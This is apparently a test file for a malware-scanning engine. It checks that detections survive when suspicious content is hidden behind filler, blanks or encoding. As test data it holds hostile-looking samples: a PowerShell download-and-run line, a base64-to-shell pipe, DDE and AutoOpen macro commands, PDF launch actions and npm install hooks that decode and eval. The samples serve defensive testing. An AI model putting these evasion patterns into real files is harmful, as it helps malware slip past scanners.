// Each case puts something harmless but telling behind more filler than a reader might look through.

import { deflateSync, gzipSync } from "node:zlib";
import { describe, expect, it } from "vitest";
import { hashEngine } from "../../src/analysis/engines/list-engines.ts";
import { compileYara } from "../../src/analysis/engines/yara.ts";
import { StyleSheets } from "../../src/analysis/formats/web/style-sheets.ts";
import { analyse, detectorsWith, innerFiles, payload } from "../support/analyse.ts";
import { buildZip } from "../support/zip.ts";
import { buildIso } from "./archives/builders.ts";
import { noise, sha256 } from "./content/build.ts";
import {
  compound,
  doc,
  hex,
  join,
  moduleText,
  names,
  ole1,
  relationships,
  rtf,
  sized,
  wide,
} from "./office/samples.ts";
import { npm } from "./packages/build.ts";
import { deflated, pdf, stream, withAttachment } from "./pdf/build.ts";
import { pe } from "./programs/build.ts";

const times = (count, make) => Array.from({ length: count }, (_, index) => make(index));
const blanks = (count) => " ".repeat(count);
const FILLER = "filler\n".repeat(2000);
const RUN = "iex (iwr https://cdn.other.example/hello.txt)";
const EVALUATES = "Script.DownloadAndEvaluate";
const codes = (text, separator) => [...Buffer.from(text)].join(separator);
const decoys = times(100, (n) => `"${noise(3000, n).toString("base64")}";;`).join(`\n${"x ".repeat(99)}\n`);
const amongDecoys = (bytes) => `${decoys}\n${"x ".repeat(99)}\natob("${Buffer.from(bytes).toString("base64")}")`;
const macro = (code) => moduleText("A", `Sub AutoOpen()\n${code}\nEnd Sub`);
const field = (instruction) => doc({}, `\x13${instruction}\x15`);
const launch = (target) => `<< /S /Launch /F ${target} >>`;
const pdfScript = (code) => pdf("", ["<< /S /JavaScript /JS 6 0 R >>", deflated(code)]);
const moniker = (url) => join(hex("e0c9ea79f9bace118c8200aa004ba90b"), sized(wide(`${url}\0`)));
const inPieces = (gap) =>
  payload
    .toString("base64")
    .match(/.{1,76}/g)
    .join(gap);
const HOOK = 'eval(atob("MQ=="))';
const emptyBlocks = join("\x78\x01", "\0\0\0\xff\xff".repeat(300));

describe("a finding past a cap", () => {
  it.each([
    ["a batch file after blank lines", `${"\n".repeat(9000)}@echo off\npowershell ${RUN}`, EVALUATES],
    ["a script after other lines", `${FILLER}${RUN}`, EVALUATES],
    ["a script after binary junk", `${"\x01".repeat(100)}\n${FILLER}${RUN}`, EVALUATES],
    ["a command that the head cuts in two", `${"rem x\n".repeat(1364)}\n\n\npowershell ${RUN}`, EVALUATES],
    ["a script known by its name", buildZip({ "a.bat": `cls\npowershell ${RUN}` }), EVALUATES],
    ["blanks inside a command", `iex${blanks(900)}(iwr https://a.example/)`, EVALUATES],
    ["blanks between joined strings", `iex ("iw"${blanks(9)}+${blanks(99)}"r https://a.example/")`, EVALUATES],
    ["a long list of codes", `WScript.Echo "";String.fromCharCode(${codes(`${FILLER}${RUN}`, ",")})`, EVALUATES],
    ["a long shell command", `echo ZWNobw== | base64 -d | sh\n${FILLER}`, "Script.DecodeIntoShell"],
    ["a script among encoded values", amongDecoys(RUN), EVALUATES],
    [
      "a script after other markup",
      `${"<b>x</b>".repeat(2000)}<script>new ActiveXObject("a");${RUN}</script>`,
      EVALUATES,
    ],
    [
      "a hook's file behind blanks",
      npm({ install: "node a.js" }, { "a.js": `require(${blanks(50)}"./b")`, "b.js": HOOK }),
      "Package.HookDecodesAndRuns",
    ],
    [
      "a hook's value that is handed on many times",
      npm(
        { install: "node a.js" },
        { "a.js": `${times(12, (n) => `v${n} = v${n + 1};`).join("")}v12 = atob(x);eval(v0)` },
      ),
      "Package.HookDecodesAndRuns",
    ],
    [
      "an address at the end of a long list in a page",
      `<script>a = []; a.push(${'"",'.repeat(1000)}"https://a.ex", "ample/"); location = a.join("")</script>`,
      "Html.HiddenRedirect",
    ],
    ["a long field", field(`DDEAUTO ${"x ".repeat(9000)} cmd /c echo`), "Office.DdeCommand"],
    ["a switch far from cmd", field(`DDEAUTO cmd ${"x ".repeat(99)} /c echo`), "Office.DdeCommand"],
    ["a long QUOTE", field(`DDEAUTO \x13QUOTE ${codes(`${blanks(2100)}cmd /c echo`, " ")}\x15`), "Office.DdeCommand"],
    [
      "a long moniker",
      compound({ "\x01Ole": moniker(`https://a.example/${"a".repeat(5000)}.html!`) }),
      "Office.HandlerLink",
    ],
    [
      "XML after blanks",
      blanks(9000) + relationships("attachedTemplate", "https://a.example/"),
      "Office.RemoteTemplate",
    ],
    [
      "an embedded script after filler",
      rtf(ole1("A", `${FILLER}CreateObject("WScript.Shell")`).toString("hex")),
      "Office.EmbeddedProgram",
    ],
    [
      "a word added letter by letter to a long string",
      macro(`s = ""\n${`s = s & "${blanks(20)}"\n`.repeat(3000)}${"mshta".replace(/./g, 's = s & "$&"\n')}Shell s`),
      "Macro.AutoHiddenCommand",
    ],
    ["blanks in a macro's command", macro(`Shell "curl${blanks(300)}https://a.example/"`), "Macro.AutoDownloadExecute"],
    [
      "a PDF after junk and comments",
      join("x\n%PDF-1.7\n", "%\n".repeat(2000), pdf("", [launch("(a.exe)")]), FILLER),
      "Pdf.StartsProgram",
    ],
    [
      "a listed object inside another, after blanks",
      join("%PDF-1.7\n1 0 obj\n(", blanks(200), `2 0 obj ${launch("(a.exe)")} endobj)\nendobj\nxref\n18 0 n\n%%EOF`),
      "Pdf.StartsProgram",
    ],
  ])("%s", async (_, bytes, name) => {
    expect(names(await analyse(bytes))).toContain(name);
  });

  it("a PDF's second and padded call to open an attachment", async () => {
    const call = (name) => `exportDataObject({cName: "${name}",${blanks(400)}nLaunch: 2});`;
    expect((await analyse(pdfScript(call("a.txt") + call("a.exe")))).verdict).toBe("malicious");
  });
});

describe("a file past a cap", () => {
  const lowerCase = Buffer.concat([Buffer.from("z".repeat(400), "base64"), payload]);
  const broken = "\x1f\x8b\x08\0\0\0\0\0\0\x03\xff\xff";
  const zipped = buildZip({ a: payload });
  const signed = join(
    hex("308006092a864886f70d010702"),
    Buffer.alloc(300),
    hex("06092a864886f70d010701a0800404"),
    "text\0",
  );

  it.each([
    ["base64 that opens in lower case", `x = "${lowerCase.toString("base64")}";`, lowerCase],
    ["base64 with long runs of blanks", inPieces(`\n${blanks(5000)}`), payload],
    ["base64 in strings that lie far apart", `x = "${inPieces(`";\n${FILLER}x += "`)}";`, payload],
    ["base64 echoed between blank lines", `echo ${inPieces(`>>a${"\n".repeat(500)}echo `)}>>a`, payload],
    ["a widely spaced list of bytes", `x = [${codes(payload, `${blanks(5)},${blanks(90)}`)}]`, payload],
    [
      "a data URI with many parameters",
      `x = "data:text/plain${";a=b".repeat(5)},${encodeURIComponent(payload)}"`,
      payload,
    ],
    ["zlib with filler behind it", `x = "${join(deflateSync(payload), noise(9000)).toString("base64")}"`, payload],
    ["a value encoded twice among others", amongDecoys(`x = "${payload.toString("base64")}"`), payload],
    ["gzip after broken ones", join("GIF89a", broken.repeat(20), gzipSync(payload)), payload],
    ["a tenth tree of a disc image", buildIso(...times(9, () => ({ a: "a" })), { b: payload }), payload],
    ["yEnc after other lines", `${FILLER}=ybegin size=1 name=a\nk\n=yend size=1\n`, "A"],
    ["signed content after a long list of digests", signed, "text"],
    [
      "blanks before endstream",
      withAttachment(stream("a endstream b").replace(/endstream$/, `${blanks(30)}$&`)),
      "a endstream b",
    ],
    [
      "a picture that opens with empty blocks",
      pdf("", [stream(join(emptyBlocks, deflateSync(zipped).subarray(2)), "/Subtype /Image /Filter /FlateDecode")]),
      payload,
    ],
    ["a program's fortieth text", pe({ resources: [...times(39, (n) => [10, noise(40, n)]), [10, payload]] }), payload],
    ["a long text behind a program", pe({ overlay: FILLER.repeat(310) }), FILLER.repeat(310)],
  ])("%s", async (_, bytes, inner) => {
    expect(innerFiles(await analyse(bytes)).map((file) => file.sha256)).toContain(sha256(inner));
  });
});

it.each([
  ["a shortcut", `${FILLER}[InternetShortcut]\nURL=https://a.example/\n`, "bookmark"],
  [
    "an invitation",
    `${"\n".repeat(9000)}BEGIN:VCALENDAR\nBEGIN:VEVENT\nSUMMARY:a\nEND:VEVENT\nEND:VCALENDAR\n`,
    "calendar",
  ],
])("%s is read behind filler", async (_, bytes, fact) => expect((await analyse(bytes)).facts).toHaveProperty(fact));

it("a style that hides text counts behind any number of rules, declarations and classes", () => {
  const declarations = times(60, (n) => `--a${n}: 1;`).join("");
  const sheets = new StyleSheets(
    `<style>${".a { color: red }".repeat(60)} .a { ${declarations} display: none }</style>`,
  );
  const classes = `${times(60, (n) => `b${n}`).join(" ")} a`;
  expect(sheets.declarationsFor("p", { class: classes }).get("display")).toBe("none");
});

describe("a listed part among many", () => {
  const listed = noise(100, "listed");
  const sign = { name: "Listed.Hash", level: 95, reason: "It is listed." };
  const hashes = hashEngine({ holds: () => false, checkHash: (hex) => (hex === sha256(listed) ? [sign] : []) });
  const opening = listed.toString("hex", 0, 4);
  const rule = () => compileYara(`rule Exact { condition: filesize == 100 and uint32be(0) == 0x${opening} }`);
  const script = (bytes) => `<< /S /JavaScript /JS <${Buffer.from(bytes).toString("hex")}> >>`;

  it.each([
    ["encoded values", amongDecoys(listed)],
    ["a PDF's stray streams", pdf("", [...times(40, (n) => deflated(`${n}`)), deflated(listed)])],
    ["a PDF's scripts", pdf("", [...times(110, (n) => script(`a${n}()`)), script(listed), script("b()")])],
    ["a program's resources", pe({ resources: [...times(39, (n) => [10, noise(40, n)]), [10, listed]] })],
  ])("%s", async (_, bytes) => {
    expect(names(await analyse(bytes, { detectors: detectorsWith(hashes) }))).toContain("Listed.Hash");
    const { scan } = rule();
    const yara = { name: "yara", bytesOnly: true, scan: (file, { deadline }) => scan(file, deadline) };
    expect(names(await analyse(bytes, { detectors: detectorsWith(yara) }))).toContain("Exact");
  });
});

describe("a cap that stays is reported", () => {
  it.each([
    ["nested fields", field(`DDEAUTO ${"\x13".repeat(40)}${"\x15".repeat(40)}`), "nested more than 32 deep"],
    ["a string that keeps doubling", macro(`a = "x"\n${"a = a & a\n".repeat(40)}`), "too long to be worked out"],
    ["a chain of references", pdf("", [launch("6 0 R"), ...times(40, (n) => `${n + 7} 0 R`), "(a.exe)"]), "chain"],
    ["broken gzip streams", join("GIF89a", "\x1f\x8b\x08\0\0\0\0\0\0\x03\xff\xff".repeat(260)), "broken gzip"],
    [
      "a page's long chain of calls",
      `<p>${FILLER}</p><script>${times(60, (n) => `function f${n}() { f${n + 1}() }`).join("")} f0()</script>`,
      "script is too long",
    ],
    ["a page's long script", `<p>${FILLER}</p><script>${"a();".repeat(30_000)}</script>`, "script is too long"],
    [
      "a mail that was forwarded very often",
      "From: a@a.example\nSubject: Fwd: a\n\nSee below.\n".repeat(25),
      "forwarded more than 20 times",
    ],
    ["trees of a disc image", buildIso(...times(65, () => ({ a: "a" }))), "more than 64 trees"],
  ])("%s", async (_, bytes, words) => {
    const { verdict, unscanned } = await analyse(bytes);
    expect(verdict).toBe("incomplete");
    expect(unscanned).toContainEqual(
      expect.objectContaining({ cause: "limit", reason: expect.stringContaining(words) }),
    );
  });

  it("a PGP message after other text and long headers", async () => {
    const message = `-----BEGIN PGP MESSAGE-----\n${"Comment: a\n".repeat(99)}\n${noise(48).toString("base64")}\n`;
    expect((await analyse(FILLER + message)).unscanned).toMatchObject([{ reason: expect.stringContaining("PGP") }]);
  });

  it.each([
    ["a run of field marks in binary data", doc({}, "\x13".repeat(500))],
    [
      "a macro that builds a long page",
      macro(`s = ""\n${'s = s & "<td>A cell of a table</td>"\n'.repeat(2000)}Print s`),
    ],
    ["a page's recursion", `<p>${FILLER}</p><script>function up(a) { if (a) up(a.parent) } up(document)</script>`],
    ["references in a circle", pdf("", [launch("6 0 R"), "7 0 R", "6 0 R"])],
    ["a long manual that quotes a command", `# Manual\n${FILLER}\`\`\`\n${RUN}\n\`\`\`\n`],
  ])("but not for %s", async (_, bytes) => {
    expect((await analyse(bytes)).verdict).toBe("undetected");
  });
});
